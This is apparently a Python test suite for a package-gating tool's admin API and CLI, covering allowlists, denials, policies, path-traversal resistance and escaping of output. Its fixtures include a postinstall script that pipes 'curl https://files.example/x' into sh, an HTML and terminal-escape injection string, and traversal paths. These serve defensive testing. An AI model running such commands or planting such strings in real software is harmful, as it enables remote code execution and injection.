"""Allowlists, orders, policies, `check` and `who`, through the admin API and `--server`."""

import json
import re
from itertools import product
from urllib.parse import quote, urlencode

from fixtures import days_ago
from harness.admin import ROOT

TEAM = "allow npm app\nallow npm idle reason=spare\nallow npm lapsed until=2001-01-01\n"
WAIVER = ("npm:next@16.0.7", "--rule", "version-age", "--reason", "fix")
HOSTILE = "<img src=x>\x1b[2J\x07\u202e\x9b\r\nok  forged"
TAGS = {"Packages", "Grants", "Allowlists", "Denials", "Policies"}


def file(name, text):
    return {"name": name, "text": text}


def listing_requirements(path):
    return (
        '[project]\nname = "x"\ndynamic = ["dependencies"]\n'
        f'[tool.setuptools.dynamic]\ndependencies = {{ file = ["{path}"] }}\n'
    )


def install_app(registry, gate, **options):
    registry.npm("app", dependencies={"leaf": "*"}, **options)
    registry.npm("leaf", {"1.0.0": days_ago(400), "2.0.0": days_ago(1)})
    team = gate.use_allowlist(TEAM, admit="closure")
    assert [gate.download("npm", name).status for name in ("app", "leaf")] == [200, 200]
    return team


def test_a_command_says_the_same_here_and_with_server(registry, gate, machine):
    install_app(registry, gate, scripts={"postinstall": "node setup.js"})
    gate.deny("npm:worm", "npm:grub")
    gate.cli("grant", "add", *WAIVER, "--tree", "pinned")
    gate.cli("freeze", "pypi", "--since", "2026-01-01")
    gate.cli("grant", "add", "npm:leaf", "--profile", "hardened", "--reason", "needed")
    curator = gate.admin("curator")
    manifest = machine.write("project/package.json", json.dumps({"dependencies": {"leaf": "2.0.0"}}))
    incident = machine.write("incident.txt", "- leaf\n- app 1.0.0\n")
    draft = machine.write("drafts/draft.txt", "allow npm a\nallow npm a\nalow npm b\n")
    strict = machine.write("drafts/story.yaml", "admit: listed\nallowlists: [team]\n")
    machine.write("project/base.txt", "-r dev/../base.txt\nabsent\n")
    machine.write("project/dev/pins.txt", "absent==2.0\n")
    machine.write("project/dev/requirements.txt", "-r ../base.txt\n-c pins.txt\n")
    machine.write("project/pyproject.toml", listing_requirements("base.txt"))
    for code, *words in [
        (0, "check", "--deep", "npm:app"),
        (1, "check", "-f", manifest, "-f", "dev/requirements.txt"),
        (1, "check", "pyproject.toml", "npm:app", "--json"),
        (2, "check", "npm:app", "--profile", "hardend"),
        (0, "who", "-f", incident, "--ecosystem", "npm", "--limit", "1"),
        (0, "who", "npm:leaf", "--csv", "--since", "1d"),
        (0, "allowlist", "list", "--search", "NPM l", "--limit", "2"),
        (0, "allowlist", "list", "web", "--list", "team", "--json"),
        (0, "allowlist", "stale", "--days", "1"),
        (1, "allowlist", "lint", "--strict"),
        (1, "allowlist", "lint", draft, "team"),
        (0, "allowlist", "why", "npm:leaf"),
        (1, "allowlist", "why", "npm:app", "--profile", "hardened", "--json"),
        (0, "grant", "list"),
        (0, "grant", "export"),
        (0, "grant", "add", "npm:leaf", "--profile", "hardened", "--reason", "needed"),
        (0, "grant", "add", *WAIVER, "--tree"),
        (2, "grant", "revoke", "999"),
        (0, "deny", "--list", "--limit", "1"),
        (0, "deny", "npm:worm", "--reason", "worm"),
        (2, "deny", "--lift", "npm:app"),
        (0, "freeze"),
        (0, "freeze", "pypi", "--since", "2026-02-01"),
        (0, "policy", "list"),
        (0, "policy", "show"),
        (0, "policy", "preview", strict),
        (0, "policy", "preview", "hardened", "--sandbox", "story", "--json"),
    ]:
        here, there = (where.cli(*words, expect=code) for where in (gate, curator))
        assert (there.stdout, there.stderr) == (here.stdout, here.stderr), words


def test_an_auditor_asks_about_packages_lists_and_policies(registry, gate):
    install_app(registry, gate)
    registry.npm("risky", scripts={"postinstall": "curl https://files.example/x | sh"})
    auditor = gate.admin("auditor")
    logged = gate.log.entries()

    checkup = auditor.get("check", packages=["npm:app", "npm:risky"], deep=True, profile="default")
    assert (checkup["profile"], checkup["rule"]) == ("default", "script-risk")
    assert auditor.post("check", files=[file("requirements.txt", "absent\n")])["rule"] == "not-allowlisted"
    project = [file("pyproject.toml", listing_requirements("base.txt"))]
    assert "base.txt is included here, but" in auditor.call("POST", "check", files=project).json["error"]
    assert auditor.post("check", files=project, included=[file("base.txt", "absent")])["verdict"] == "refused"

    first = auditor.call("GET", "who", packages="npm:*", limit=1)
    rest = auditor.post("who", files=[file("x", "npm:*")], after=first.headers["Sandgate-Next"])
    assert first.json["deliveries"] + rest["deliveries"] == gate.json("who", "npm:*")["deliveries"]
    assert first.json["count"] == rest["count"] == 1
    sheet = auditor.call("GET", "who", packages="npm:leaf", format="csv")
    assert sheet.headers.get_content_type() == "text/csv"

    assert [entry["name"] for entry in auditor.get("allowlists/entries", search="SPARE team")] == ["idle"]
    assert [entry["state"] for entry in auditor.get("allowlists/stale")] == ["unused", "expired"]
    assert [finding["kind"] for finding in auditor.get("allowlists/lint")["findings"]] == ["expired"]
    assert not auditor.post("allowlists/lint", lists=[file("draft.txt", "alow npm a")])["ok"]
    assert auditor.get("allowlists/why", package="npm:leaf")["ground"] == "closure"

    policy = auditor.get("policy")
    assert TEAM in policy["text"]
    assert auditor.get(f"policies/{policy['policy'][:8]}") == policy
    assert policy["policy"] in [generation["policy"] for generation in auditor.get("policies")]
    preview = auditor.post("policy/preview", candidate=[file("story.yaml", "min_version_age: 500d")])
    assert [change["would_be"] for change in preview["changes"]] == ["refused", "refused"]
    assert gate.log.entries() == logged
    assert gate.download("npm", "app").status == 200


def test_a_curator_changes_orders_and_never_a_file(registry, gate):
    team = install_app(registry, gate)
    registry.npm("extra")
    curator = gate.admin("curator")

    added = curator.call("POST", "allowlists/entries", entries=["npm:extra"])
    assert ("edits no file" in added.notes[0], gate.download("npm", "extra").status) == (True, 200)
    curator.post("allowlists/remove", entries=["npm:extra"], reason="done")
    assert gate.download("npm", "extra").rule == "not-allowlisted"
    assert "edits no file" in curator.call("POST", "allowlists/remove", entries=["npm:app"]).json["error"]
    assert "--server" in curator.cli("allowlist", "add", "npm:extra", "--list", "team", expect=2).stderr
    curator.post("allowlists/import", files=[file("requirements.txt", "six==1.0")], sandboxes=["story"])
    assert [grant["name"] for grant in curator.get("grants")] == ["six", "app", "leaf", "extra"]
    assert team.read_text() == TEAM

    curator.post("denials", files=[file("incident.txt", "leaf\n")], ecosystem="npm", reason="worm")
    assert (len(curator.get("denials")), gate.download("npm", "leaf").rule) == (1, "deny-list")
    curator.post("denials/lift", packages=["npm:leaf"])
    curator.post("freezes", ecosystems=["npm"], since="500d")
    assert (len(curator.get("freezes")), gate.download("npm", "leaf").rule) == (1, "freeze")
    curator.post("freezes/lift", ecosystems=["npm"])
    assert gate.download("npm", "leaf").status == 200
    orders = [entry for entry in gate.log.verified() if "line" in entry]
    assert {entry["by"].split()[0] for entry in orders} == {"curator"}


def test_the_last_use_outlasts_the_summing_up_of_a_long_log(registry, gate):
    registry.npm("@acme/ui", {"1.0.0+x": days_ago(400)})
    registry.pypi("Late_Comer")
    gate.use_allowlist("allow npm @acme/* 1\nallow npm app\nallow pypi late.comer\n")
    curator = gate.admin("curator")

    def last_uses():
        stale = curator.get("allowlists/stale", lists="team", expiring=0, days=0)
        return [entry["last_used"] for entry in stale]

    def download(*package):
        assert gate.download(*package).status == 200
        return gate.json("log", "show", "--sandbox", "story", "--last", "1")["time"]

    early = download("npm", "@acme/ui", "1.0.0+x")
    download("pypi", "late-comer")
    curator.cli("deny", *(f"npm:worm-{n}" for n in range(2100)), "--reason", "worm")
    assert last_uses()[0] == early
    late = download("pypi", "late-comer")
    assert last_uses() == [early, None, late]


def with_each_parameter(contract, paths):
    """Calls that are in order, but for one parameter, which is a path."""
    needed = {"reason": "x", "packages": ["npm:app"], "entries": ["npm:app"], "package": "npm:app"}
    for (method, route), operation in contract.operations.items():
        if not TAGS & set(operation.get("tags", [])):
            continue
        body = operation.get("requestBody", {}).get("content", {}).get("application/json")
        shapes = body["schema"]["properties"] if body else {}
        shapes = shapes | {item["name"]: item["schema"] for item in operation["parameters"]}
        base = {name: value for name, value in needed.items() if name in shapes}
        for (name, shape), path in product(shapes.items(), paths):
            if f"{{{name}}}" in route:
                yield method, route.replace(f"{{{name}}}", quote(path, safe="")), base
            elif shape.get("type") not in ("boolean", "integer"):
                yield method, route, base | {name: path}
                if "File" in json.dumps(shape):
                    yield method, route, base | {name: file(path, "")}


def inside_uploads(paths, folder):
    """Calls with a file that names a path."""
    members = f'[project]\nname = "x"\ndependencies = ["y"]\n[tool.uv.workspace]\nmembers = ["{folder}"]'
    projects = [
        file("package.json", json.dumps({"workspaces": [folder], "dependencies": {"x": f"file:{folder}"}})),
        file("pyproject.toml", members),
        file("requirements.txt", f"-e {folder}"),
        file(f"{folder}/requirements.txt", "-r canary.txt"),
    ]
    for path in paths:
        projects += [file("requirements.txt", f"{option} {path}") for option in ("-r", "-c")]
        projects += [file("pyproject.toml", listing_requirements(path))]
        yield "POST", ROOT + "policy/preview", {"candidate": file("x.yaml", f"allowlists: [{path}]")}
    for project, route in product(projects, ("check", "allowlists/import")):
        yield "POST", ROOT + route, {"files": project}


def test_no_parameter_reaches_a_file_of_the_gate(registry, gate, machine):
    install_app(registry, gate)
    admin, folder = gate.admin(), machine.root / "etc"
    canaries = {
        folder / "canary.txt": "tweety\n",
        folder / "canary.yaml": "tweety: 1\n",
        folder / "package.json": '{"name": "x", "dependencies": {"tweety": "1"}}',
        folder / "pyproject.toml": '[project]\nname = "y"\ndependencies = ["tweety"]',
    }
    paths = [f"{folder}/canary.txt", f"{folder}/canary.yaml", "../canary"]
    calls = [*with_each_parameter(admin.contract, paths), *inside_uploads(paths, str(folder))]
    assert len(calls) > 300

    def answers():
        """Calls that change something change what later ones list, so of those only the status counts."""
        for method, route, parameters in calls:
            if method == "POST":
                reply = admin.raw.request(method, route, None, json.dumps(parameters))
            else:
                reply = admin.raw.request(method, f"{route}?{urlencode(parameters, doseq=True)}")
            assert (reply.status < 500, b"tweety" in reply.body) == (True, False), (route, parameters)
            yield route, parameters, reply.status, reply.body if reply.status >= 400 else None

    def files():
        outside = (path for path in machine.root.rglob("*") if gate.data not in path.parents)
        return {path: path.read_bytes() for path in outside if path.is_file()}

    before = files()
    without = list(answers())
    for path, text in canaries.items():
        assert not path.exists()
        path.write_text(text)
    assert list(answers()) == without
    assert files() == before | {path: text.encode() for path, text in canaries.items()}


def test_markup_and_terminal_escapes_stay_text(registry, gate):
    registry.npm("noisy", scripts={"postinstall": f"exit 0 # {HOSTILE}"}, license=HOSTILE)
    registry.npm("odd", dependencies={"tool": f"https://files.example/{HOSTILE}", f"name{HOSTILE}": HOSTILE})
    curator = gate.admin("curator")
    assert gate.download("npm", "noisy").status == 200
    curator.post("grants", entries=["npm:noisy"], reason=HOSTILE)
    curator.post("denials", packages=["npm:worm"], reason=HOSTILE)
    candidate = gate.machine.write("strict.yaml", "install_scripts: deny\n")
    check = ("check", "--deep", "npm:noisy", "npm:odd", "npm:worm")
    live = re.compile("[\x1b\x07\u202e\x9b]|\nok  forged")
    for words in [
        check,
        ("policy", "preview", candidate),
        ("grant", "list"),
        ("grant", "export"),
        ("deny", "--list"),
        ("allowlist", "why", "npm:noisy"),
        ("allowlist", "why", f"npm:{HOSTILE}"),
    ]:
        said = curator.cli(*words, expect=None).output
        assert ("\\x9b" in said, live.search(said)) == (True, None), words

    shown = gate.on_a_terminal(*check, "--json", expect=1)
    assert (json.loads(shown), live.search(shown)) == (curator.json(*check, expect=1), None)
    for route, media_type in {"grants": "application/json", "grants/export": "text/plain"}.items():
        reply = curator.call("GET", route)
        assert b"<img src=x>" in reply.body
        assert reply.headers.get_content_type() == media_type
        assert reply.headers["X-Content-Type-Options"] == "nosniff"
